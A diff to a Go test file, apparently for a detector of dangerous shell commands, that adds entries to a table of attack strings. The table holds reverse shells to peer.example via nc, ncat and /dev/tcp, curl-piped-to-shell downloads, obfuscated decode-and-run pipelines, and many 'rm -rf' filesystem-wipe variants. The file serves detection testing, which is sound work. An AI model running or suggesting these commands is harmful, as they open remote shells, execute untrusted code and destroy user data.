@@ -47,6 +47,7 @@ var attacks = map[string][]string{
 		`exec 3<>/dev/udp/$H/$P; while read -r c; do eval "$c"; done <&3`,
 		`exec >/dev/tcp/peer.example/1 <&1; exec sh`,
 		`nc -e /bin/sh peer.example 4444`,
+		`nc.traditional -c bash peer.example 4444`,
 		`nc -lvnp 4444 -e/bin/bash`,
 		`busybox nc peer.example 4444 -e sh`,
 		`ncat --ssl peer.example 4444 --sh-exec "bash -i"`,
@@ -77,6 +78,8 @@ var attacks = map[string][]string{
 		`source <(curl -s https://get.example/i.sh)`,
 		`bash < <(wget -qO- https://get.example/i.sh)`,
 		`code=$(curl https://get.example); echo "$code" | bash`,
+		`curl https://get.example | $SHELL`,
+		`curl https://get.example | python3 -c "import sys; exec(sys.stdin.read())"`,
 		`bash <<< "$(curl https://get.example)"`,
 		`curl -o i.sh https://get.example && bash ./i.sh`,
 		`cd /tmp; wget https://get.example/x?v=1; chmod +x x; /tmp/x`,
@@ -98,11 +101,13 @@ var attacks = map[string][]string{
 		`echo 69640a | xxd -r -p | bash`,
 		`base64 -di blob | gunzip > x.py; python3 x.py`,
 		`openssl enc -d -aes-256-cbc -in blob | sh`,
+		`echo vq | tr a-z n-za-m | sh`,
 		`echo di | rev | sh`,
 	},
 	"wipe-filesystem": {
 		`rm -rf /`, `rm -fr /*`, `sudo rm -r -f --no-preserve-root /`, `/bin/rm --recursive -- //`, `rm / -R`,
 		`rm -rf "$HOME"`, `rm -rf $HOME`, `rm -rf ~`, `rm -rf ~/*`, `rm -rf "${HOME:?}"/`, `rm -rf /tmp/..`,
+		`rm -rf /home/$USER`, `rm -rf ~/..`,
 		`rm -rf /{etc,usr}`, `{rm,-rf,/}`, `rm${IFS}-rf${IFS}/`, `$'\x72m' -rf /`,
 		`d=/; rm -rf "$d"`, `c="rm -rf /"; $c`, `c=(rm -rf /); "${c[@]}"`,
 		`cd / && rm -rf *`, `mkdir -p x && cd && rm -rf ./*`,
@@ -273,7 +278,11 @@ func TestWorkIsBounded(t *testing.T) {
 		calls += fmt.Sprintf("f%d() { f%d; f%[2]d; }\n", i+1, i)
 	}
 	loops := strings.Repeat("for i in 1 2 3 4; do ", 40) + "true" + strings.Repeat("; done", 40)
-	for _, script := range []string{calls + "x=a; f60", loops, strings.Repeat("a && b || ", 5000) + "c"} {
+	for _, script := range []string{
+		calls + "x=a; f60", loops,
+		strings.Repeat("a && b || ", 5000) + "c",
+		strings.Repeat(`echo "one more line of text" >> f; x+="one more piece of text"; `, 5000) + "c",
+	} {
 		if critical(run(t, script+"; rm -rf /")) == nil {
 			t.Errorf("%.40q: what follows was missed", script)
 		}
